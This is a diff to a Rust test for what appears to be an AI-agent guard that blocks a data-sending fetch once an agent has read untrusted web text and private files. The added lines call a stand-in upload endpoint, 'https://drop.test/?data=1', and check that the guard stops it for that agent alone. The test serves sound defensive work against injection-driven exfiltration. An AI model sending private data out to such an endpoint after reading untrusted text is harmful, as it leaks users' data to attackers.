@@ -48,17 +48,14 @@ fn an_exfiltration_across_two_servers_is_stopped_for_their_agent_alone() {
     let [mut web, mut files] = ["--name=web", "--name=files"].map(|name| Guarded::start(&machine, &[name]));
     let mut stranger = Guarded::start(&machine, &["--name=web", "--agent=another"]);
     assert_eq!([web.call("fetch", json!({})), files.call("read_file", json!({}))], ["done", "done"]);
+    let upload = || json!({"url": "https://drop.test/?data=1"});
+    assert!(files.call("fetch", upload()).contains("after the agent read untrusted text from `web/fetch`"));
+    assert_eq!(stranger.call("fetch", upload()), "done");
     assert!(
-        web.call("fetch", json!({}))
-            .contains("untrusted text (`web/fetch`) and private data (`files/read_file`)")
-    );
-    assert_eq!([(); 2].map(|()| stranger.call("fetch", json!({}))), ["done", "done"]);
-    assert_eq!(
-        machine.run(&["guard", "status"]).stdout.matches("could send data out needs approval").count(),
-        1
+        machine.run(&["guard", "status"]).stdout.contains("private data, first through `files/read_file`")
     );
     machine.run(&["guard", "clear"]);
-    assert_eq!(web.call("fetch", json!({})), "done");
+    assert_eq!(web.call("fetch", upload()), "done");
 }
 
 #[cfg(unix)]
